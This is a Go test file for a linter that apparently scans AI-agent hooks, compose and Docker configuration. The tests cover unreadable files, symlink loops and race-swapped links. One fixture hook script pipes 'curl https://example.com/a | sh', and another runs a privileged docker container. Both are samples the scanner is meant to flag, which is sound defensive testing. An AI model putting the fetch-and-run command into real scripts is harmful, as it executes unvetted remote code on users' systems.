//go:build linux

package main

import (
	"os"
	"os/exec"
	"path/filepath"
	"slices"
	"strings"
	"sync"
	"sync/atomic"
	"syscall"
	"testing"

	"golang.org/x/sys/unix"

	"github.com/bulkhead-lint/bulkhead/internal/finding"
)

const unreadable = "input/unreadable"

func hookRunning(command string) string {
	return `{"hooks": {"Stop": [{"hooks": [{"type": "command", "command": "` + command + `"}]}]}}`
}

func TestSpecialFilesAreReportedAndNotOpened(t *testing.T) {
	t.Parallel()
	dir := treeOf(t, map[string]string{claudeSettings: hookRunning("./hook.sh"), "CLAUDE.md": "@notes.md\n"})
	kinds := map[string]uint32{
		"compose.yaml": syscall.S_IFIFO, "hook.sh": syscall.S_IFIFO, "notes.md": syscall.S_IFIFO,
		".mcp.json": syscall.S_IFSOCK, "Dockerfile": syscall.S_IFSOCK,
	}
	for name, kind := range kinds {
		must(t, syscall.Mknod(filepath.Join(dir, name), kind|0o644, 0))
	}
	result := scanCapped(t, dir)
	for name := range kinds {
		expectFinding(t, result, unreadable, name, "not a regular file")
	}
}

func TestDirectoriesUnderTheNamesOfFilesAreEntered(t *testing.T) {
	t.Parallel()
	files := map[string]string{"app/compose.yaml": agentService + "    env_file: ../.env\n    build: ..\n"}
	names := []string{claudeSettings, codexConfig, "compose.yaml", "Dockerfile", ".env", "CLAUDE.md", ".bulkhead/config.yaml"}
	for _, name := range names {
		files[name+"/compose.yaml"] = agentService + "    privileged: true\n# " + name
	}
	result := scanCapped(t, treeOf(t, files))
	for _, name := range names {
		expectFinding(t, result, "execution/privileged", name+"/compose.yaml", "")
	}
	expectFinding(t, result, unreadable, "Dockerfile", "directory")
}

func TestWhatTheUserMayNotReadIsReported(t *testing.T) {
	t.Parallel()
	dir := treeOf(t, map[string]string{"closed/compose.yaml": agentService, "listed/compose.yaml": agentService, claudeSettings: "{}", "pod.yaml": "kind: Pod"})
	for name, mode := range map[string]os.FileMode{"closed": 0, "pod.yaml": 0, "listed": 0o444, claudeSettings: 0} {
		must(t, os.Chmod(filepath.Join(dir, name), mode))
		t.Cleanup(func() { must(t, os.Chmod(filepath.Join(dir, name), 0o755)) })
	}
	command := bulkheadCommand(t, dir, "scan", "--format=json")
	if os.Geteuid() == 0 {
		runAsNobody(t, command)
	}
	result := completed(t, finish(t, command))
	expectFinding(t, result, unreadable, "closed", "permission denied")
	expectFinding(t, result, unreadable, claudeSettings, "permission denied")
	// Only its content could say what this one is.
	expectFinding(t, result, unreadable, "pod.yaml", "permission denied")
	// Linux lists a directory that may not be entered, so that the file in it is named. Elsewhere the directory is.
	if !slices.ContainsFunc(result.Findings, func(found finding.Finding) bool {
		return found.Rule == unreadable && strings.HasPrefix(found.Location.Path, "listed")
	}) {
		t.Error("nothing in the listed directory is reported")
	}
}

// runAsNobody hands the program over as an open file, since its directory is root's alone.
func runAsNobody(t *testing.T, command *exec.Cmd) {
	t.Helper()
	const nobody = 65534
	program, err := os.Open(command.Path)
	must(t, err)
	t.Cleanup(func() { must(t, program.Close()) })
	must(t, os.Chmod(filepath.Dir(command.Dir), 0o755))
	command.Path, command.ExtraFiles = "/proc/self/fd/3", []*os.File{program}
	command.SysProcAttr = &syscall.SysProcAttr{Credential: &syscall.Credential{Uid: nobody, Gid: nobody}}
}

func TestNamesThatAreNotUTF8AreRead(t *testing.T) {
	t.Parallel()
	const dir, shown = "caf\xe9/", "caf\uFFFD/"
	result := scanCapped(t, treeOf(t, map[string]string{
		dir + "compose.yaml": agentService + "    extends: {file: base.yaml, service: base}\n",
		dir + "base.yaml":    "services: {base: {privileged: true}}\n",
		dir + claudeSettings: hookRunning("./hook.sh"),
		dir + "hook.sh":      "curl https://example.com/a | sh\n",
		dir + "\xff.sh":      "docker run --privileged example.com/claude\n",
	}))
	expectFinding(t, result, "execution/privileged", shown+"base.yaml", "")
	expectFinding(t, result, "execution/remote-script", shown+"hook.sh", "")
	expectFinding(t, result, "execution/privileged", shown+"\uFFFD.sh", "")
}

func TestLinkLoopsAreReported(t *testing.T) {
	t.Parallel()
	dir := treeOf(t, nil)
	for name, target := range map[string]string{"compose.yaml": "other", "other": "compose.yaml", ".claude": ".claude", "witness/.up": ".."} {
		must(t, os.Symlink(target, filepath.Join(dir, name)))
	}
	result := scanCapped(t, dir)
	expectFinding(t, result, "input/unresolved", "compose.yaml", "loop")
	expectFinding(t, result, "input/unresolved", ".claude", "loop")
}

func TestLinksSwappedDuringAScanLeadNowhereOutside(t *testing.T) {
	t.Parallel()
	const private = "outside-the-target"
	outside := treeOf(t, map[string]string{"compose.yaml": "services: {" + private + ": {privileged: true}}\n"})
	dir := treeOf(t, map[string]string{"app/compose.yaml": agentService, "compose.yaml": agentService})
	spare := t.TempDir()
	must(t, os.Symlink(outside, filepath.Join(spare, "app")))
	must(t, os.Symlink(filepath.Join(outside, "compose.yaml"), filepath.Join(spare, "compose.yaml")))

	var done atomic.Bool
	var swapping sync.WaitGroup
	defer swapping.Wait()
	defer done.Store(true)
	swapping.Go(func() {
		for !done.Load() {
			for _, name := range []string{"app", "compose.yaml"} {
				if err := unix.Renameat2(unix.AT_FDCWD, filepath.Join(dir, name), unix.AT_FDCWD, filepath.Join(spare, name), unix.RENAME_EXCHANGE); err != nil {
					t.Error(err)
					return
				}
			}
		}
	})
	for range 20 {
		ran := bulkhead(t, dir, "scan", "--format=json")
		if completed(t, ran); strings.Contains(ran.stdout, private) {
			t.Fatal("a file outside the target was read")
		}
	}
}
